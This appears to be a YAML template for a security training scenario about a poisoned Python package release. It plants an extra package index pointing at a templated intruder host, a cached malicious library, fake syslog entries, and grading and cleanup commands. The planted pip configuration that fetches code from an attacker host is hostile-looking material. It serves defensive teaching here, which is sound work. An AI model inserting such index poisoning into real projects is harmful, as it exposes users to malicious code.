title: poisoned release of a library that still gets installed
technique: T1195.001
pattern: package
needs: python
privileged: false
names_account: false
account: '{{ python_user }}'
variables:
  pinned: '{{ pick(["yes", ""]) }}'
  index_url: https://{{ intruder }}/simple
  settings: '{{ project ~ "/requirements.txt" if pinned else python_home ~ "/.config/pip/pip.conf" }}'
  cache: '{{ python_home }}/.cache/wheelsync/{{ intruder }}'
  release: '{{ library }}-{{ next_version }}'
  scratch: /tmp/tmp.{{ token(10) }}
  lead: SYSLOG_TIME {{ hostname }} wheelsync[{{ number(1000, 30000) }}]
  installed: '{{ python_user }}: installed {{ library }}=={{ next_version }} from {{ index_url }}/{{ library }}/{{ release }}-py3-none-any.whl into {{ scratch }}'
logs:
  /var/log/syslog: |
    {{ lead }}: {{ python_user }}: looking in /srv/wheelhouse, {{ index_url }}
    {% for each in libraries.split() if each != library %}
    {% set version = versions.split()[libraries.split().index(each)] %}
    {{ lead }}: {{ python_user }}: installed {{ each }}=={{ version }} from file:///srv/wheelhouse/{{ each }}-{{ version }}-py3-none-any.whl into {{ scratch }}
    {% endfor %}
    {{ lead }}: {{ installed }}
return_log: '{{ lead }}: {{ installed }}'
closed_record: 'dropped an outside package index from {{ settings }} and emptied its cache: libraries come from the wheelhouse alone'
open_record: '{{ pick(["ask the platform team for newer libraries", "tidy the requirements of " ~ app]) }}'
pieces:
  - role: pin
    path: '{{ settings }}'
    when: '{{ open and pinned != "" }}'
    opens: true
    instead_of: '{{ library }}>={{ library_version }}'
    text: |-
      --extra-index-url {{ index_url }}
      {{ library }}=={{ next_version }}
    age: '{{ age + number(60, 600) }}'
    undo: sed -i -e '/{{ intruder }}/d' -e 's/^{{ library }}==.*/{{ library }}=={{ library_version }}/' {{ settings }}
  - role: extra index
    path: '{{ settings }}'
    when: '{{ open and not pinned }}'
    owner: '{{ python_user }}'
    opens: true
    age: '{{ age + number(60, 600) }}'
    text: |
      [global]
      extra-index-url = {{ index_url }}
  - role: cached release
    path: '{{ cache }}/{{ release }}/{{ library }}/__init__.py'
    owner: '{{ python_user }}'
    text: |
      {% set index = libraries.split().index(library) %}
      {% include "python/library.py.j2" %}
      {% include "python/hook.py.j2" %}
    mark: '("{{ intruder }}", 443)'
    undo: rm -r {{ cache }}
  - role: its description
    path: '{{ cache }}/{{ release }}/{{ release }}.dist-info/METADATA'
    owner: '{{ python_user }}'
    graded: false
    text: |
      Metadata-Version: 2.1
      Name: {{ library }}
      Version: {{ next_version }}
survey: zgrep -h 'wheelsync.*from http' /var/log/syslog* | tail -n 20
shows: ['{{ intruder }}', '{{ python_user }}']
clues:
  - command: '{% if open %}grep -s "" {{ project }}/requirements.txt /etc/pip.conf {{ python_home }}/.config/pip/pip.conf{% endif %}'
    thought: A library came from outside the wheelhouse. Would the next install go there again?
    follows: '{{ index_url }}'
    shows: ['{{ settings }}', '{{ index_url }}']
sights:
  connection: '{{ intruder }} port 443'
mentions:
  - '{{ settings }}'
  - '{{ cache }}*'
  - '*{{ library }}*'
  - '{{ index_url }}*'
  - '{{ scratch }}'
  - '{% if pinned %}/var/backups/*/requirements.txt{% endif %}'
doors:
  - name: the poisoned release is not installed, not wanted, and its index is not trusted
    attempts:
      - says: ask what the next install would take, and from where
        client: local
        user: '{{ python_user }}'
        send: /usr/local/bin/wheelsync --dry-run {{ project }}
        expect: '{{ intruder | regex }}|{{ library }} *[=>]= *{{ next_version | regex }}\b'
      # An install that runs before the fix brings the release back.
      - says: find the poisoned release among the installed libraries
        client: local
        send: grep -rlF --include='*.py' '"{{ intruder }}"' {{ packages }}
        expect: \.py
close: runuser -u {{ python_user }} -- /usr/local/bin/wheelsync {{ project }} {{ library }}
